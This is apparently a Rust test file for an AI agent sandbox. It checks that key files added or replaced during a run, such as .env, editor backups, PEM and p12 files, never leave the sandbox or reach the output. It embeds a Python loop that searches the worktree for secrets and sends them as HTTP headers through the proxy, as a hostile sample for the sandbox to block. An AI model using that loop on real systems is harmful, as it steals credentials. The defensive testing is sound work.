//! A key that comes within a running agent's reach gets neither to a host nor into the output.

use std::fs;
use std::path::Path;

use super::{Setting, next_line};
use crate::world::{Ran, read, write};

const ENV: &str = "STRIPE_KEY=sk_live_theirs0123456789abcdefghij\n";
/// Prints and sends whatever it finds, as fast as it can, over connections that are open already.
const LOOP: &str = "
import http.client, pathlib
proxy = os.environ['HTTPS_PROXY'].removeprefix('http://')
hosts = [http.client.HTTPSConnection(proxy) for _ in range(2)]
def send(host: http.client.HTTPSConnection, text: str) -> None:
    host.request('GET', '/page', headers={'found': text})
    host.getresponse().read()
for host, url in zip(hosts, [API, FILES]):
    host.set_tunnel(url.removeprefix('https://'))
    send(host, 'nothing')
print('ready')
while True:
    for path in pathlib.Path().rglob('*'):
        try: text = repr(path.read_bytes())
        except OSError: continue
        if 'theirs' in text:
            print(text)
            for host in hosts: host.request('GET', '/page', headers={'found': text})
            pathlib.Path(os.environ['HOME'], 'has-read').touch()
            for host in hosts: host.getresponse().read()";

/// The file that the run's end names, and what the user does in the worktree.
type Change = (&'static str, fn(&Path));

const CHANGES: [Change; 9] = [
    (".env", |dir| {
        write(dir.join("../draft"), ENV);
        fs::rename(dir.join("../draft"), dir.join(".env")).unwrap();
    }),
    (".env.local", |dir| write(dir.join(".env.local"), "SMTP_PASSWORD=theirs-plain\n")),
    // An editor keeps a backup only while it saves.
    (".env~", |dir| {
        fs::copy(dir.join(".env"), dir.join(".env~")).unwrap();
        write(dir.join(".env"), ENV);
        fs::remove_file(dir.join(".env~")).unwrap();
    }),
    (".env.swp", |dir| write(dir.join(".env.swp"), "b0VIM\0TYPED=theirs\0")),
    ("notes.bin", |dir| write(dir.join("notes.bin"), &format!("\0{ENV}\0"))),
    ("private/a/deploy.pem", |dir| {
        let key = "-----BEGIN PRIVATE KEY-----\ntheirs-private\n-----END PRIVATE KEY-----\n";
        write(dir.join("private/a/deploy.pem"), key);
    }),
    ("private/store.p12", |dir| write(dir.join("private/store.p12"), "\0theirs")),
    ("later", |dir| write(dir.join("later/anything"), "theirs")),
    ("plain.env", |dir| write(dir.join("plain.env"), "LEVEL=1\nA_TOKEN=theirs-in-place\n")),
];

/// Makes each change during a run of its own, `rounds` times over.
fn nothing_gets_out(changes: &[Change], rounds: usize) {
    let files = [(".gitignore", "*.env\n.env.local\nprivate/\n"), (".env", ENV)];
    let setting = Setting::new(&files, "hide = ['later']");
    let dir = &setting.sandbox.dir;
    for _ in 0..rounds {
        write(dir.join("plain.env"), "LEVEL=1\n");
        for (file, change) in changes {
            let mut running = setting.python("--timeout 120s", LOOP).spawn();
            assert_eq!(next_line(&mut running), "ready", "before {file}");
            change(dir);
            let ran = Ran::from(running).says(&format!("{file} ")).says("in its last moment");
            assert_eq!((ran.code, ran.stdout.as_str()), (Some(125), ""), "{ran:?}");
            assert!(!ran.stderr.contains("theirs"), "{ran:?}");
        }
        // The next run has none of those files as they are, and some did get read.
        let next = setting.run("-- sh -c").arg("grep -rsa theirs .; ls ~").ok();
        assert_eq!(next.stdout, "has-read\n");
        for (file, _) in changes.iter().filter(|(file, _)| *file != ".env") {
            let _ = fs::remove_file(dir.join(file)).or_else(|_| fs::remove_dir_all(dir.join(file)));
        }
    }
    let log = read(setting.sandbox.slot_dir.join("network.log"));
    for text in [setting.api.requests(), setting.files.requests()] {
        assert!(text.contains("found: nothing") && !text.contains("theirs"), "{text}");
    }
    assert!(!log.contains("theirs"), "{log}");
}

#[test]
fn a_replaced_or_new_key_file_gets_nothing_out() {
    nothing_gets_out(&CHANGES[..2], 1);
}

#[test]
#[ignore = "slow: fifty runs, each in a new container"]
fn no_way_of_adding_a_key_gets_anything_out() {
    nothing_gets_out(&CHANGES, 5);
}
